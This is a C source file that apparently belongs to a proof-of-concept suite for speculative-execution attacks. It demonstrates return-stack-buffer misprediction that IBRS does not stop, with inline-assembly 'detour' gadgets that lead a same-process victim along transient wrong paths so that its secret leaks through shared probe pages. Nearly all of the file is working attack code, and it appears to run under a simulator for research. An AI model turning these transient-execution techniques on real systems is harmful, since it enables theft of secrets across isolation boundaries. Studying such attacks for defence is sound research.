/*
 * The demonstration `same-process`, whose victim also takes a wrong path that IBRS does not stop.
 * The option `meets=` says what that path meets.
 */
#include <string.h>

#include "../../attack-poc/common/user_victim.h"

typedef void detour(const uint8_t* secret, const uint8_t* plenty);
detour gadget_with_avx, garbage, garbage_after_secret, long_string;

/* The RSB sends the return to the code after the call, while the real address comes from DRAM. */
#define DETOUR(name, code)                                                                         \
    __asm__(".text; .balign 64; .type " #name ", @function\n" #name ": call 2f\n" code "\n"        \
            "1: lfence; jmp 1b\n"                                                                  \
            "2: leaq 3f(%rip), %rax; movq %rax, (%rsp); clflush (%rsp); mfence; lfence; ret\n"     \
            "3: ret\n"                                                                             \
            ".size " #name ", . - " #name)

/* The constant's bytes are those of AVX-512's KXORW. */
#define INTO_A_CONSTANT "jmp 4f + 2; .fill 160, 1, 0x90; 4: movabsq $0x90909090c947f4c5, %rax"

DETOUR(gadget_with_avx, "vmovdqu64 (%rdi), %zmm0");
DETOUR(garbage, INTO_A_CONSTANT);
DETOUR(garbage_after_secret, "movzbl (%rdi), %eax;" INTO_A_CONSTANT);
DETOUR(long_string, "movl $65536, %ecx; rep lodsb");

static detour* chosen;
static long detours_left = 1000;
static uint8_t plenty[65536];

static long serve_with_detour(unsigned index) {
    if (detours_left-- > 0) chosen(victim_secret(), plenty);
    return victim_serve(index);
}

int main(int argc, char** argv) {
    require_simulator();
    const char* kind = take_option(&argc, argv, "meets=", "");
    chosen = gadget_with_avx;
    if (strcmp(kind, "garbage") == 0) chosen = garbage;
    if (strcmp(kind, "garbage-after-secret") == 0) chosen = garbage_after_secret;
    if (strcmp(kind, "long-string") == 0) chosen = long_string;
    if (strcmp(kind, "avx-twice") == 0) detours_left = 2;
    memset(plenty, 1, sizeof plenty);

    const struct shared_pages* shared = share_pages();
    victim_start(shared);
    const struct attack attack = {shared->probe, &shared->slot, train_on_own_data,
                                  serve_with_detour};
    return demonstrate(&attack, argc, argv);
}
